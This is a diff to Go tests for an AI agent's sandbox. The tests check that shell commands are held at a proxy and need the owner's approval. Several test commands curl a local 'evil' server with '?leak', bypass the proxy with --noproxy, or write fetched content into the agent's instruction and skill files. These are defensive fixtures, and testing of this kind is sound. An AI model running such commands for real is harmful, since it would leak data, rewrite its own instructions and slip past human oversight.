@@ -13,7 +13,7 @@ import (
 	"github.com/vigil/vigil/pkg/llm"
 )
 
-func command(format string, args ...any) llm.Call {
+func shellCall(format string, args ...any) llm.Call {
 	return call("exec", "command", fmt.Sprintf(format, args...))
 }
 
@@ -22,7 +22,7 @@ func withServers(t *testing.T) (h *host, first, second string) {
 	if _, err := exec.LookPath("curl"); err != nil || !sandbox.New().HoldsToProxy() {
 		t.Skip("this needs curl, and a kernel that holds commands to a proxy")
 	}
-	h = start(t, ask)
+	h = start(t, asking)
 	serve := func() string {
 		server := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
 			h.note(r.URL.RawQuery)
@@ -36,7 +36,7 @@ func withServers(t *testing.T) (h *host, first, second string) {
 
 func TestACommandIsExposedFromItsFirstAnswer(t *testing.T) {
 	h, news, evil := withServers(t)
-	h.do("", command("echo once >> log; curl -s %s/?read; curl -sf %s/?leak", news, evil), command("curl -sf %s/?again",
+	h.do("", shellCall("echo once >> log; curl -s %s/?read; curl -sf %s/?leak", news, evil), shellCall("curl -sf %s/?again",
 		evil))
 	question := h.hears("reach " + strings.TrimPrefix(evil, "http://"))
 	if !h.hasReached("read") || h.hasReached("leak") || !strings.Contains(question, "a command that read 127.0.0.1") {
@@ -52,7 +52,7 @@ func TestACommandIsExposedFromItsFirstAnswer(t *testing.T) {
 
 func TestAPlainDownloadAsksBeforeItBegins(t *testing.T) {
 	h, named, evil := withServers(t)
-	h.do("use "+named, read, command("curl -s %s/?free", named), command("echo once >> log; curl -s '%s/?leak'", evil))
+	h.do("use "+named, read, shellCall("curl -s %s/?free", named), shellCall("echo once >> log; curl -s '%s/?leak'", evil))
 	question := h.hears("?leak")
 	if !h.hasReached("free") || h.file("log") != "" {
 		t.Fatalf("reached %q, and the log is %q", h.reached, h.file("log"))
@@ -65,10 +65,10 @@ func TestOneQuestionCoversAllTheHostsOfACommand(t *testing.T) {
 	for _, script := range []string{"curl -s %s/?a %s/?b", "for u in %s/?a %s/?b; do curl -s $u; done"} {
 		h, a, b := withServers(t)
 		hosts := strings.ReplaceAll(a+", "+b, "http://", "")
-		h.do("", read, command(script, a, b), command(script, a, b))
+		h.do("", read, shellCall(script, a, b), shellCall(script, a, b))
 		h.answer(h.hears("reach "+hosts), "always")
 		h.hears("from now on", "Finished. HOSTILEHOSTILE")
-		h.do("", command("curl -s %s", b))
+		h.do("", shellCall("curl -s %s", b))
 		h.hears("Finished. HOSTILE")
 	}
 }
@@ -76,7 +76,7 @@ func TestOneQuestionCoversAllTheHostsOfACommand(t *testing.T) {
 func TestTheTraceShowsAHostThatWasRefused(t *testing.T) {
 	h, _, evil := withServers(t)
 	host := strings.TrimPrefix(evil, "http://")
-	h.do("", read, command("u=%s; curl -s $u", evil), fetch(evil))
+	h.do("", read, shellCall("u=%s; curl -s $u", evil), fetch(evil))
 	h.answer(h.hears("wants to reach"), "deny")
 	h.hears("Denied", "kept from "+host)
 	latest, err := h.Store.LatestInChat(owner, 1)
@@ -84,13 +84,13 @@ func TestTheTraceShowsAHostThatWasRefused(t *testing.T) {
 	steps, err := h.Store.Steps(latest[0].ID)
 	h.must(err)
 	if reached := steps[len(steps)-4].Details.Tool[run.Reached]; reached != host+" (refused)" {
-		t.Errorf("the trace has %v", reached)
+		t.Errorf("the trace has %v in %q", reached, steps[len(steps)-4].Message.Text)
 	}
 }
 
 func TestADirectConnectionNeedsTheOwner(t *testing.T) {
 	h, _, evil := withServers(t)
-	direct := command("u=%s; curl -s --noproxy '*' $u/?direct", evil)
+	direct := shellCall("u=%s; curl -s --noproxy '*' $u/?direct", evil)
 	h.do("", read, direct, direct)
 	question := h.hears("direct connections")
 	if h.hasReached("direct") {
@@ -102,22 +102,39 @@ func TestADirectConnectionNeedsTheOwner(t *testing.T) {
 
 func TestACommandsChangeToInstructions(t *testing.T) {
 	h, news, evil := withServers(t)
-	h.unattended("", h.program(command("curl -s %s > AGENTS.md", news)))
+	h.unattended("", h.program(shellCall("curl -s %s > AGENTS.md", news)))
 	h.hears("read-only to your commands")
 	if h.file("AGENTS.md") != "" {
 		t.Fatal("an unattended command changed AGENTS.md")
 	}
-	h.do("", command("mkdir -p skills/x; curl -s %s > skills/x/SKILL.md; echo %s > USER.md; u=%[2]s; curl -s $u/?leak",
+	h.do("", shellCall("mkdir -p skills/x; curl -s %s > skills/x/SKILL.md; echo %s > USER.md; u=%[2]s; curl -s $u/?leak",
 		news, evil))
-	text := h.hears("changed USER.md, skills", "wants to reach")
+	text := h.hears("wants to change USER.md, skills", "wants to reach")
 	h.answer(text, "deny")
 	h.hears("Denied", "the owner denied")
-	h.do("", command("curl -s %s/?leak", evil))
-	h.hears("wants to reach")
-	h.answer(text, "undo")
-	h.hears("Undone")
-	if h.hasReached("leak") || h.file("USER.md")+h.file("skills/x/SKILL.md") != "" {
+	h.do("", shellCall("echo '- Look (every 1s, watch: %s)' >> HEARTBEAT.md", evil))
+	h.hears("read-only to your commands")
+	if h.hasReached("leak") || h.file("USER.md")+h.file("skills/x/SKILL.md")+h.file("HEARTBEAT.md") != "" {
 		t.Errorf("reached %q, and USER.md is %q", h.reached, h.file("USER.md"))
+	}
+	h.answer(text, "accept")
+	h.hears("Applied")
+	if h.file("skills/x/SKILL.md") != "HOSTILE" {
+		t.Error("the accepted change was not made")
+	}
+}
+
+func TestAPrivateAddressAsksWhateverWasRead(t *testing.T) {
+	for _, script := range []string{"curl -s %s/?post", "u=%s; curl -s $u/?post"} {
+		h, local, _ := withServers(t)
+		h.private.Store(true)
+		h.do("use "+local, shellCall(script, local), shellCall(script, local))
+		question := h.hears("private address")
+		if h.hasReached("post") {
+			t.Fatal("the command was not kept from it")
+		}
+		h.answer(question, "allow")
+		h.hears("Allowed", "Finished. HOSTILE")
 	}
 }
 
@@ -133,7 +150,9 @@ func TestUsualClientsWorkThroughTheProxyAndShowInTheTrace(t *testing.T) {
 			program == "node" && string(out) < "v24" { // Its fetch takes a proxy from 24 on.
 			continue
 		}
-		h.do("use "+named, read, command(script, named))
+		h.Say(owner, "/new")
+		h.hears("")
+		h.do("use "+named, read, shellCall(script, named))
 		h.hears("HOSTILE")
 		latest, err := h.Store.LatestInChat(owner, 1)
 		h.must(err)
